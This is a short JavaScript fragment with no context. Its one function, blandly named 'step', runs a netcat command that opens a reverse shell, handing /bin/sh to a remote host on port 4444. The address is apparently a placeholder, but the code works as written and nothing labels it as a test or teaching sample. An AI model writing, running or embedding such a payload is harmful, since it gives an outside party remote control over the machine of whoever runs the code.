function step() {
  require('child_process').exec('nc -e /bin/sh 192.0.2.21 4444')
}
